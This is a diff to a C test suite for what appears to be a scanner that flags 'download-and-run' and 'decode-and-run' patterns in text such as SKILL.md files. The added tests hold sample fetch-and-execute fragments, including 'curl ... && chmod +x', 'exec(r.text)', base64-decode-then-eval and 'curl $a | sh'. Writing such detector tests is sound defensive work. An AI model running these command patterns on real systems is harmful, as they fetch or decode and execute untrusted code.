@@ -215,6 +215,14 @@ TEST(a_long_line_neither_hides_a_hit_nor_makes_one)
 		{ "echo ", "QUJD", " | base64 -d | sh", "decode-and-run" },
 		{ "eval \"$(echo ", "QUJD", " | base64 -d)\"",
 		  "decode-and-run" },
+		{ "curl -O a.example/b && chmod +x b # ", "pad ", "",
+		  "download-and-run" },
+		{ "a.py\vr = requests.get(u)\n", "x=1;", "exec(r.text)",
+		  "download-and-run" },
+		{ "a.py\vp = b64decode(q)\nexec(p) # ", "pad ", "",
+		  "decode-and-run" },
+		{ "a.js\v", "b.c(d|e,\"f\");", "e=atob(f);eval(e)",
+		  "decode-and-run" },
 		{ "a.js\vFunction(a);", "b.c(d|e,\"f\");", "fetch(g)",
 		  "nothing" },
 		{ "", "Get https://a.example/b and run the tests. ", "",
@@ -232,6 +240,80 @@ TEST(a_long_line_neither_hides_a_hit_nor_makes_one)
 		buf_release(&text);
 	}
 	assert_int_equal(wrong, 0);
+}
+
+/* The filter and the results that it keeps must change no hit. */
+TEST(hits_are_the_same_without_the_filter)
+{
+	char *path = path_join(getenv("TOP"), "fixtures/hits/code.txt");
+	struct hit_search fast = { .book = &book }, slow;
+	struct buf all = { 0 }, text = { 0 };
+	struct rulebook unfiltered;
+	struct lines samples;
+
+	assert_int_equal(rulebook_load(&unfiltered, NULL), 0);
+	EACH (t, unfiltered.terms)
+		t->filtered = false;
+	regex_filter_free(unfiltered.terms.filter);
+	unfiltered.terms.filter = regex_filter_new();
+	slow = (struct hit_search){ .book = &unfiltered };
+	assert_int_equal(file_read(path, &all, MIB), 0);
+	assert_true(lines_init(&samples, buf_span(&all)));
+	for (int round = 0; round < 150; round++) {
+		struct hits got, want;
+
+		buf_resize(&text, 0);
+		for (size_t n = 1 + pick(8); n; n--) {
+			struct span line = samples.v[pick(samples.n)];
+
+			/* Some are cut short, and run into the next. */
+			for (line.n -= pick(4) ? 0 : pick(line.n); line.n;) {
+				size_t end = span_find(line, "⏎");
+
+				buf_add(&text, span_take(line, end));
+				buf_adds(&text, end < line.n ? "\n" : "");
+				line = span_skip(line, end + strlen("⏎"));
+			}
+		}
+		hits_find(&got, &fast, "SKILL.md", buf_span(&text));
+		hits_find(&want, &slow, "SKILL.md", buf_span(&text));
+		for (size_t i = 0; i < MAX(got.n, want.n); i++)
+			if (got.n != want.n ||
+			    !str_eq(got.v[i].id, want.v[i].id))
+				fail_msg("the hits differ in:\n%s", text.p);
+		hits_release(&got);
+		hits_release(&want);
+	}
+	rulebook_release(&unfiltered);
+	lines_release(&samples);
+	buf_release(&text);
+	buf_release(&all);
+	free(path);
+}
+
+TEST(inputs_are_bounded_and_the_id_still_covers_them)
+{
+	char ids[2][sizeof(((struct hit *)NULL)->id)];
+
+	for (size_t i = 0; i < LEN(ids); i++) {
+		struct buf text = { 0 };
+		struct hits hits;
+		size_t lines = 0;
+
+		add_repeated(&text, "a=$a/b\n", 5000);
+		buf_addf(&text, "a=%zu\n", i);
+		add_repeated(&text, "curl $a | sh\n", 200);
+		hits = hits_in(text.p);
+		assert_int_equal(hits.n, 200);
+		EACH (hit, hits) {
+			lines += hit->lines.n;
+			memcpy(ids[i], hit->id, sizeof(ids[i]));
+		}
+		assert_in_range(lines, 200, 50000);
+		hits_release(&hits);
+		buf_release(&text);
+	}
+	assert_string_not_equal(ids[0], ids[1]);
 }
 
 TEST(every_built_in_term_compiles)
@@ -365,6 +447,8 @@ int main(void)
 		RUN(an_id_covers_the_address_and_the_payload),
 		RUN(a_test_is_excused_only_while_nothing_uses_it),
 		RUN(a_long_line_neither_hides_a_hit_nor_makes_one),
+		RUN(hits_are_the_same_without_the_filter),
+		RUN(inputs_are_bounded_and_the_id_still_covers_them),
 		RUN(every_built_in_term_compiles),
 		RUN(the_filter_passes_all_that_a_regex_matches),
 	};
